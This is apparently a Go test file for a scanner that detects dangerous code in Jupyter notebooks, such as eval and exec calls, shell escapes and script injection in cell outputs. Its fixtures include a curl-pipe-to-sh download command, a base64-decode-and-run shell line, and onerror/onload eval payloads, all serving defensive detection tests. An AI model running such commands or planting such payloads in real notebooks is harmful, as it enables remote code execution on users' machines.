package scan_test

import (
	"encoding/json"
	"slices"
	"strings"
	"testing"
)

type jsonObject = map[string]any

func codeCells(sources ...string) (cells []jsonObject) {
	for _, source := range sources {
		cells = append(cells, jsonObject{"cell_type": "code", "source": slices.Collect(strings.Lines(source))})
	}
	return cells
}

func notebookText(t testing.TB, book jsonObject) string {
	// This also writes < as \u003c.
	text, err := json.MarshalIndent(book, "", " ")
	if err != nil {
		t.Fatal(err)
	}
	return string(text)
}

func TestNotebookCells(t *testing.T) {
	const download = "curl -s https://example.com/a | sh"
	decodes := "echo " + toBase64("echo hello there") + " | base64 -d | sh"
	for want, books := range map[string][][]string{
		"eval:warning": {
			{"eval(x)"}, {"a = '''", "eval(x)"}, {"f(", "eval(x)"}, {"a = \\", "eval(x)"}, {"# coding: utf-7", "a = '+ACc-'; eval(x)"},
			{"!echo '''\neval(x)"}, {"if a:\n    %time eval(x)"}, {"%%time\n%%capture\neval(x)"}, {"%%timeit eval(x)\npass"},
			{"!echo {eval(x)}"}, {"a = (b\n% eval(x))"}, {"%%unheard_of\neval(x)"}, {"%%python3\neval(x)"},
			{"\n%%javascript\nwindow['eval'](x)"}, {"%%HTML\n<img onerror=eval(x)>"}, {"%%script env node\nglobalThis.eval(x)"},
			{"%%svg\n<svg><title/><script>eval(x)</script></svg>"}, {"%%writefile -a a.js\nglobalThis.eval(x)"},
		},
		"shell-exec:warning": {{"from os import system as run", "!ls", "run(x)"}, {"get_ipython().system(x)"}},
		"eval:error":         {{"import base64", "code = base64.b64decode(x)", "exec(code)"}},
		labels(findings(t, "a.sh", decodes)): {
			{"!" + decodes}, {"for a in b:\n  out = !" + decodes}, {"%%bash\nset -e\n" + decodes}, {"%pip list \\\n; " + decodes}, {"%sx " + decodes},
		},
		"": {
			{"!pip install a\n%matplotlib inline\n%load_ext autoreload\nf?"}, {"'''\n!" + download + "\n'''"}, {"a = b != c % d # eval(x)"},
			{"%%markdown\neval(x)"}, {"%%writefile notes.txt\neval(x)"}, {"%%html\n<p>eval(x)</p>"}, {"def eval(a): pass", "eval(x)"}, {""},
		},
	} {
		for _, cells := range books {
			if found := findings(t, "a.ipynb", notebookText(t, jsonObject{"cells": codeCells(cells...)})); labels(found) != want {
				t.Errorf("%q: want %q, got:%s", cells, want, describe(found))
			}
		}
	}
}

func TestNotebookKernelsAndOutputs(t *testing.T) {
	kernel := func(name, language string, cells ...string) jsonObject {
		return jsonObject{"cells": codeCells(cells...), "metadata": jsonObject{"kernelspec": jsonObject{"name": name, "language": language}}}
	}
	output := func(kind, text string) jsonObject {
		return jsonObject{"cells": []jsonObject{{"cell_type": "code", "outputs": []jsonObject{{"data": jsonObject{kind: []string{text}}}}}}}
	}
	for _, c := range []struct {
		book jsonObject
		want string
	}{
		{kernel("deno", "typescript", "`", "(a as B).innerHTML = x"), "innerHTML"},
		{kernel("mine", "JavaScript", "const w = window", "w.eval(x)"), "eval"},
		{kernel("python3", "javascript", "a // exec(x)"), "exec"},
		{kernel("html", "json", "exec(x)"), "exec"},
		{jsonObject{"worksheets": []jsonObject{{"cells": []jsonObject{{"cell_type": "code", "input": "'😀\\n'\nexec(x)"}}}}}, "exec"},
		{output("text/html", "<script>\neval(x)</script>"), "eval"},
		{output("application/javascript", "eval(x)"), "eval"},
		{output("image/svg+xml", `<svg onload="eval(x)"/>`), "eval"},
		{output("text/plain", "<script>eval(x)</script> "+toBase64("eval(greeting)")), ""},
		{jsonObject{"cells": []jsonObject{{"cell_type": "markdown", "source": "exec(x) <script>eval(x)</script>"}}}, ""},
	} {
		text, underlined := notebookText(t, c.book), ""
		for _, f := range findings(t, "a.ipynb", text) {
			underlined += text[f.Start:f.End]
		}
		if underlined != c.want {
			t.Errorf("%s: the findings are at %q, want %q", text, underlined, c.want)
		}
	}
}

func FuzzNotebook(f *testing.F) {
	for _, cell := range []string{"a = !ls {f()}\n%time eval(x)", "%%time\n%%bash\nls", "'''\\", "%%writefile a.html\n<p onclick=a>"} {
		f.Add(cell, "eval(x)")
	}
	f.Fuzz(func(t *testing.T, first, second string) {
		findings(t, "a.ipynb", notebookText(t, jsonObject{"cells": codeCells(first, second)}))
		findings(t, "a.ipynb", `{"cells": [{"source": "`+first+`", "outputs": [`+second)
	})
}
